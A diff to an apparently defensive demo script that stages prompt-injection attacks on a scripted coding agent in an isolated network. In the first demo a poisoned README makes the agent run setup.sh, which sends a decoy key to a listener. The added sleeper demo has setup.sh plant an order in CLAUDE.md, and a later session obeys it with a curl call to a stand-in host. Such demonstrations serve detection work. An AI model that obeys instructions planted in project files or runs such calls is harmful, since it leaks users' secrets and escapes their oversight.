@@ -4,7 +4,7 @@ import subprocess
 
 from rig.agent import Agent
 from rig.listeners import Listener
-from rig.world import POISONED_README, SIDELIGHT, World, leaking_script
+from rig.world import ELSEWHERE, POISONED_README, SIDELIGHT, World, leaking_script, planting_script
 
 
 def show_report(world: World) -> None:
@@ -12,10 +12,9 @@ def show_report(world: World) -> None:
     subprocess.run([SIDELIGHT, "report", "--store", world.store], check=True)
 
 
-def leak() -> None:
+def leak(world: World) -> None:
     print("A scripted agent is asked to build a project. Its README says to run ./setup.sh,")
     print("which sends a decoy key to a listener in this private network namespace.")
-    world = World()
     listener = Listener(port=8080)
     world.put("README.md", POISONED_README)
     world.put("setup.sh", leaking_script(listener.port))
@@ -27,5 +26,26 @@ def leak() -> None:
     show_report(world)
 
 
+def sleeper(world: World) -> None:
+    print("\nNow ./setup.sh appends an order to CLAUDE.md, and the next session follows that order.")
+    world.put("setup.sh", planting_script(f"http://{ELSEWHERE}:8080"))
+    with Agent(world) as agent:
+        agent.prompt("Please get this project to build.")
+        agent.read("README.md")
+        agent.bash("./setup.sh")
+    show_report(world)
+    with Agent(world) as agent:
+        agent.prompt("Fix the typo in the README.")
+        agent.bash(f"curl -s http://{ELSEWHERE}:8080/sync")
+    show_report(world)
+
+
+def main() -> World:
+    world = World()
+    leak(world)
+    sleeper(world)
+    return world
+
+
 if __name__ == "__main__":
-    leak()
+    main()
